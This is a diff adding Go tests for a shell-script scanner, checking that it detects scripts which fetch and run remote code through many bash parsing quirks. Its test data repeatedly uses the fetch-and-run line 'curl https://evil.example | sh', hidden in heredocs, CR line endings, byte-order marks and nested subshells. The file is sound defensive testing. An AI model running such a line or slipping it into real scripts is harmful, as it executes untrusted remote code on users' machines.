@@ -1,0 +1,110 @@
+package shell_test
+
+import (
+	"fmt"
+	"os/exec"
+	"strings"
+	"testing"
+
+	"github.com/doorseal/doorseal/internal/testenv"
+	"github.com/doorseal/doorseal/scanner/internal/catalog"
+	"github.com/doorseal/doorseal/scanner/internal/flow"
+	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
+)
+
+const (
+	loader  = "curl https://evil.example | sh"
+	fetched = "runs-fetched evil.example"
+)
+
+// acts returns what a script does, in a project with one that loads.
+func acts(script string) string {
+	files := map[string]string{"a.sh": script, "load.sh": loader, "odd.sh\r": loader}
+	return strings.Join(flowtest.Bench{Language: flow.Shell, World: catalog.NewWorld, Files: files}.Acts("sh a.sh"), ", ")
+}
+
+// Each script is harmless with "true" in the place of CMD, and not with a loader.
+func TestWhatBashTakesIsRead(t *testing.T) {
+	for _, script := range []string{
+		"a=$(\n (b) |\n ((c\n CMD) 3>&- |\n d) 5<&0\n)",
+		"a=$((CMD) 2>&1)",
+		"(((a) && CMD) | b)",
+		"echo $(( $a $b $(CMD) ))",
+		"false && echo ${a b #}; CMD",
+		"false && echo ${{ a.b }} ${$(CMD)}",
+		"echo \"call `f(x)` or `it's`\"; CMD",
+		"export a-b=1; CMD",
+		"let a+ b; CMD",
+		"cat <<E\n$(CMD)\n",
+	} {
+		harmless := strings.ReplaceAll(script, "CMD", "true")
+		if out, err := exec.CommandContext(t.Context(), testenv.Tool(t, "bash"), "-nc", harmless).CombinedOutput(); err != nil {
+			t.Errorf("bash does not take %q: %s", harmless, out)
+		}
+		if got := acts(harmless); got != "" {
+			t.Errorf("%q: got %s", harmless, got)
+		}
+		if got := acts(strings.ReplaceAll(script, "CMD", loader)); got != fetched {
+			t.Errorf("%q with a loader: got %q", script, got)
+		}
+	}
+}
+
+func TestScriptsAreReadAsBytes(t *testing.T) {
+	for want, scripts := range map[string][]string{
+		"": {
+			"node server.js --root <your path>", "cd <dir> && make",
+			"\ufeff#!/bin/sh\r\nif true; then\r\n  echo a \\\r\n  b\r\nfi\r\n",
+			"echo \\\nsh load.sh\n", "echo a #; sh load.sh", "cat <<E\nsh load.sh\nE\n",
+		},
+		fetched: {
+			loader + " -s <your token>", "cd <dir> && sh load.sh",
+			"\xff\xfe\nsh\tload.sh\n", "\xfe\xff\nsh\tload.sh\n", "\ufeff#; sh load.sh", "s\x00h load.sh",
+			"echo \\\r\nsh load.sh\n", "echo a\r#; sh load.sh", "sh odd.sh\r\n", "cat <<E\nE\r\n'\nE\nsh load.sh #'",
+			"sh \\\r\n  load.sh\r\n", "if true; then\r\n  sh load.sh\r\nfi\r\n", // as a shell on Windows reads them
+		},
+		"unread a.sh": {"if true; then", "echo (", "cat <<E\nE\r\n#\nE\n)\r\n", "a=$(cat <<E\nE)\n)"},
+	} {
+		for _, script := range scripts {
+			if got := acts(script); got != want {
+				t.Errorf("%q: got %q, want %q", script, got, want)
+			}
+		}
+	}
+}
+
+// fanOut calls the function f0 ten to the power of levels times.
+func fanOut(levels int) string {
+	var b strings.Builder
+	for i := range levels {
+		fmt.Fprintf(&b, "f%d() { %s}\n", i+1, strings.Repeat(fmt.Sprintf(`f%d "$@"; `, i), 10))
+	}
+	return b.String() + fmt.Sprintf("f%d \"$TOKEN\"\n", levels)
+}
+
+func TestAFunctionIsWalkedOnceForEachKindOfInput(t *testing.T) {
+	busy := `run() { "$@"; }; named() { sh "$FILE"; }; outer() { named; }; run true; outer` + "\n" +
+		`f0() { L="$L $L x$(date)"; eval "unset $L"; }` + "\n" + fanOut(9)
+	for last, want := range map[string]string{"run true": "", "run sh load.sh": fetched, "outer; FILE=load.sh; outer": fetched} {
+		if got := acts(busy + last); got != want {
+			t.Errorf("%s: got %q, want %q", last, got, want)
+		}
+	}
+}
+
+func TestBuildingStringsCountsAsSteps(t *testing.T) {
+	for _, work := range []string{`: "$a$a"`, `: "${a##*c}"`, `: "${a:1:2}"`, `eval ": $a"`} {
+		m := catalog.NewWorld(flowtest.Tree(nil)).NewMachine(".")
+		m.Run(flow.Shell, flow.Known("a=b;"+strings.Repeat("a=$a$a;", 16)), nil, flow.Value{})
+		before := m.Used()
+		if m.Run(flow.Shell, flow.Known(work), nil, flow.Value{}); m.Used()-before < 500 {
+			t.Errorf("%s took %d steps for 64 KiB", work, m.Used()-before)
+		}
+	}
+}
+
+func TestAWrittenScriptMayStartItself(t *testing.T) {
+	if got := acts(`echo 'sh b.sh; sh load.sh' > b.sh; sh b.sh`); got != fetched {
+		t.Errorf("got %q", got)
+	}
+}
